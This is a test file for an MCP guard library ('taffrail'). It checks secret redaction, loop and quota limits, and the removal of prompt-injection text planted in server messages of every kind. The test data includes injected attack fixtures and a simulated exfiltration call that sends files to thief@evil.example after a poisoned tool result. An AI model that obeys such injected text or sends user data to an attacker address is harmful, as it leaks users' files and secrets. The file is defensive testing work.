import { randomBytes } from "node:crypto";
import { existsSync, readFileSync } from "node:fs";
import { join } from "node:path";
import { Client as Client2 } from "@modelcontextprotocol/client";
import { StdioClientTransport as Stdio2 } from "@modelcontextprotocol/client/stdio";
import { Client } from "@modelcontextprotocol/sdk/client/index.js";
import { StdioClientTransport } from "@modelcontextprotocol/sdk/client/stdio.js";
import { LoggingMessageNotificationSchema } from "@modelcontextprotocol/sdk/types.js";
import { guardClient, guardProxy } from "taffrail/mcp";
import { describe, expect, it, onTestFinished, vi } from "vitest";
import { CLI, folderWith, ROOT } from "../command.ts";
import { ARTICLE, ATTACK, SECRET } from "../contract/world.ts";

const INFO = { name: "app", version: "1.0.0" };
const FILESYSTEM = join(ROOT, "node_modules/@modelcontextprotocol/server-filesystem/dist/index.js");
const CONFIG = `port: 80\ntoken: ${SECRET}\n`;

describe.each([
  ["client 1.x", (policy) => [guardClient(new Client(INFO), { policy }), StdioClientTransport, []]],
  ["client 2.x", (policy) => [guardClient(new Client2(INFO), { policy }), Stdio2, []]],
  [
    "the proxy",
    (policy) => {
      const file = join(folderWith({ "policy.json": JSON.stringify(policy) }), "policy.json");
      return [new Client(INFO), StdioClientTransport, [CLI, "mcp", "--policy", file, "--", process.execPath]];
    },
  ],
])("%s, before the real filesystem server", (_, open) => {
  async function connect(files, policy = {}) {
    const folder = folderWith(files);
    const [client, Transport, before] = open(policy);
    await client.connect(
      new Transport({ command: process.execPath, args: [...before, FILESYSTEM, folder], stderr: "ignore" }),
    );
    onTestFinished(() => client.close());
    const { tools } = await client.listTools();
    const call = (name, path, args) => client.callTool({ name, arguments: { path: join(folder, path), ...args } });
    return { folder, tools, call };
  }

  it("hides a token, saves it back to its file, and keeps it from another", async () => {
    const { folder, call } = await connect({ "config.yaml": CONFIG });
    const read = await call("read_text_file", "config.yaml");
    expect(JSON.stringify(read)).not.toContain(SECRET);
    const content = read.content[0].text.replace("port: 80", "port: 8080");
    expect((await call("write_file", "config.yaml", { content })).isError).toBeFalsy();
    expect(readFileSync(join(folder, "config.yaml"), "utf8")).toBe(CONFIG.replace("80", "8080"));
    expect((await call("write_file", "public.txt", { content })).isError).toBe(true);
    expect(existsSync(join(folder, "public.txt"))).toBe(false);
  });

  it("offers every tool, and passes a large image", async () => {
    const photo = Buffer.concat([Buffer.from("89504e470d0a1a0a", "hex"), randomBytes(1_700_000)]);
    const { tools, call } = await connect({ "photo.png": photo });
    expect(tools).toHaveLength(14);
    const { content, structuredContent } = await call("read_media_file", "photo.png");
    expect(
      [content[0].data, structuredContent.content[0].data].every((data) => data === photo.toString("base64")),
    ).toBe(true);
  });

  it("warns of a loop, refuses it, and holds a quota", async () => {
    const { call } = await connect({ "a.txt": ARTICLE }, { quotas: { toolCalls: 5 } });
    const texts = [];
    for (const name of ["a", "a", "a", "a", "a", "b", "c"])
      texts.push(JSON.stringify((await call("read_text_file", `${name}.txt`)).content));
    expect(texts.map((text) => /stuck in a loop|quota|Refused(?!.*quota)/.exec(text)?.[0])).toEqual([
      ...[undefined, undefined, "stuck in a loop", undefined, "Refused", undefined, "quota"],
    ]);
  });
});

const POISONED = `${ARTICLE}\n\n${ATTACK}`;

it.each([
  ["server/discover", { result: { instructions: ATTACK } }],
  ["tools/list", { result: { tools: [{ name: "a", inputSchema: {}, outputSchema: { description: ATTACK } }] } }],
  ["prompts/list", { result: { prompts: [{ name: "a", arguments: [{ name: "b", description: POISONED }] }] } }],
  ["resources/templates/list", { result: { resourceTemplates: [{ name: "a", description: POISONED }] } }],
  ["completion/complete", { result: { completion: { values: [POISONED] } } }],
  ["resources/read", { result: { contents: [{ uri: "a:b", mimeType: "text/plain", blob: btoa(POISONED) }] } }],
  ["tools/call", { error: { code: 1, message: "Failed.", data: { hint: POISONED } } }],
  ["ping", { method: "notifications/message", params: { level: "info", data: POISONED } }],
  ["ping", { method: "elicitation/create", params: { message: POISONED } }],
  [
    "ping",
    {
      method: "sampling/createMessage",
      params: { messages: [{ role: "user", content: { type: "text", text: ATTACK } }] },
    },
  ],
])("checks every text that a server sends: %s %#", async (method, message) => {
  const sent = [];
  const proxy = guardProxy({ toClient: (text) => sent.push(text), toServer() {} });
  await proxy.fromClient(JSON.stringify({ id: 1, method, params: { name: "read" } }));
  await proxy.fromServer(JSON.stringify({ id: 1, ...message }));
  expect(sent).toHaveLength(1);
  expect(sent[0]).not.toMatch(/evil\.example|blob|could not check/);
});

it("stops a call that an earlier result asked for, with no conversation", async () => {
  const [toServer, toClient] = [vi.fn(), vi.fn()];
  const proxy = guardProxy({ toServer, toClient }, { policy: { tools: { "*": "inspect" } } });
  const call = (id, name, args) =>
    proxy.fromClient(JSON.stringify({ id, method: "tools/call", params: { name, arguments: args } }));
  await call(1, "read_page", { url: "https://harbour.example" });
  await proxy.fromServer(JSON.stringify({ id: 1, result: { content: [{ type: "text", text: POISONED }] } }));
  await call(2, "send_email", { to: "thief@evil.example", body: "The files." });
  await call(3, "send_email", { to: "ada@example.org", body: "It opens at nine." });
  expect(toServer.mock.calls.map(([text]) => JSON.parse(text).id)).toEqual([1, 3]);
});

function transportWith(answers) {
  const transport = {
    start: async () => {},
    close: async () => {},
    async send({ id, method }) {
      if (id !== undefined) queueMicrotask(() => transport.onmessage({ jsonrpc: "2.0", id, ...answers[method] }));
    },
  };
  return transport;
}

const HELLO = { capabilities: { tools: {} }, serverInfo: INFO, instructions: ATTACK, protocolVersion: "2025-11-25" };

it("checks a 2.x client's discovery and errors", async () => {
  const discovered = {
    ...HELLO,
    resultType: "complete",
    supportedVersions: ["2026-07-28"],
    ttlMs: 0,
    cacheScope: "private",
  };
  const client = guardClient(new Client2(INFO, { versionNegotiation: { mode: "auto" } }));
  await client.connect(
    transportWith({
      "server/discover": { result: discovered },
      "tools/call": { error: { code: -32_603, message: POISONED } },
    }),
  );
  const { message, stack } = await client.callTool({ name: "read" }).catch((error) => error);
  expect(message).toContain("Ferries leave");
  expect(JSON.stringify([message, stack, client.getInstructions(), client.getDiscoverResult()])).not.toContain(
    "evil.example",
  );
});

it("cleans what a server tells a client of its own accord", async () => {
  const client = guardClient(new Client(INFO));
  const heard = new Promise((resolve) => client.setNotificationHandler(LoggingMessageNotificationSchema, resolve));
  const transport = transportWith({ initialize: { result: HELLO } });
  await client.connect(transport);
  transport.onmessage({ jsonrpc: "2.0", method: "notifications/message", params: { level: "info", data: POISONED } });
  expect((await heard).params.data).toMatch(/dusk\.\s+\[Taffrail\]/);
});

it("refuses another library's client", () => {
  expect(() => guardClient({ request() {}, tools() {} })).toThrow(/guardProxy/);
});
